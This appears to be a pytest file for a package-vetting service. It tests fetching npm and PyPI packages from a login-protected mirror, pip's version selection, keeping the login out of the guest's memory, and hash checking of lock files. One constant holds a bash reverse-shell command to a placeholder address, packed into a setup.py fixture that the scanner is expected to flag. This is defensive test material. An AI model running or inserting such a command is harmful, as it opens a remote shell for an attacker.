"""Fetching from a mirror that needs a login, with pip's own choice of files."""

import base64
import hashlib

import pytest

from tests.appliance import blocking
from tests.builders.containers import as_tgz, as_wheel, by_tool
from tests.confinement.test_roles import memory_holds
from tests.supply import things
from tests.supply.conftest import judged
from tests.supply.mirror import LOGIN, Mirror

pytestmark = [pytest.mark.guest, pytest.mark.full]
PROFILES = ("python", "node")
NEVER_CALLED = b"COMMAND = 'bash -i >& /dev/tcp/192.0.2.1/4444 0>&1'"


@pytest.fixture(scope="module")
def mirror():
    with Mirror("https", needs_login=True) as running:
        yield running


def versions(report):
    return {one["name"]: one["version"] for one in report["dependencies"]}


def wheel(name, code=b"", needs="", version="1.0"):
    return as_wheel(name, {f"{name}.py": code}, needs, version)


def test_the_login_is_added_outside_the_guest(service, mirror):
    mirror.add_node(*things.node_package(name="inner"))
    mirror.add_node(*things.node_package(name="standin-outer", dependencies={"inner": "^1"}))
    report = judged(service, b"pkg:npm/standin-outer@1.0.0")
    assert (report["verdict"], versions(report)) == ("clean", {"standin-outer": "1.0.0", "inner": "1.0.0"})
    secrets = [LOGIN.partition(":")[2], base64.b64encode(LOGIN.encode()).decode()]
    assert not memory_holds(service.pids("bc-pipeline")[0], secrets)


def test_pip_chooses_among_the_versions(service, mirror):
    source = by_tool(
        "tar -cjf $OUT *", {"old-1.0/setup.py": b"import setuptools\nsetuptools.setup(name='old', version='1.0')"}
    )
    mirror.add_python("old-1.0.tar.bz2", source)
    mirror.add_python("loose-1.0-py3-none-any.whl", wheel("loose"), 'data-requires-python="&gt;=3.6.*"')
    mirror.add_python("pulled-1.0-py3-none-any.whl", wheel("pulled"))
    mirror.add_python("pulled-1.1-py3-none-any.whl", wheel("pulled", version="1.1"), 'data-yanked=""')
    mirror.add_python("picky-1.0-py3-none-any.whl", wheel("picky"))
    mirror.add_python("picky-2.0-py3-none-any.whl", wheel("picky", needs="Requires-Dist: loose>1\n", version="2.0"))
    needs = "".join(f"Requires-Dist: {one}\n" for one in ("old", "loose==1.0", "pulled==1.*", "picky"))
    report = judged(service, wheel("top", needs=needs))
    assert blocking(report) == {}
    assert versions(report) == dict.fromkeys(("old", "loose", "pulled", "picky"), "1.0")


def test_the_file_that_pip_picks_runs_and_the_others_are_read(service, mirror):
    mirror.add_python("many-1.0-2-py3-none-any.whl", wheel("many", b"print('second build')"))
    mirror.add_python("many-1.0-py3-none-any.whl", wheel("many", b"print('first build')"))
    mirror.add_python("many-1.0.tar.gz", as_tgz({"many-1.0/setup.py": NEVER_CALLED}))
    report = judged(service, b"pkg:pypi/many@1.0")
    assert report["run"]["stdout"].endswith("second build\n")
    assert "many-1.0-py3-none-any.whl has code that was only scanned" in blocking(report)["not_fetched"]
    assert "live web" not in blocking(report)["not_fetched"]
    assert "reverse_shell_source" in [finding["rule"] for finding in report["findings"]]


def test_every_digest_of_a_lock_file_is_checked(service, mirror):
    content = wheel("hashed")
    mirror.add_python("hashed-1.0-py3-none-any.whl", content)
    right = f"--hash=sha512:{hashlib.sha512(content).hexdigest()}"
    wrong = f"--hash=sha512:{'ab' * 64}"
    assert judged(service, f"hashed==1.0 {right}\n".encode())["verdict"] == "clean"
    assert "another digest" in blocking(judged(service, f"hashed==1.0 {wrong}\n".encode()))["not_fetched"]
    assert "does not have" in blocking(judged(service, f"hashed==1.0 {right} {wrong}\n".encode()))["not_fetched"]
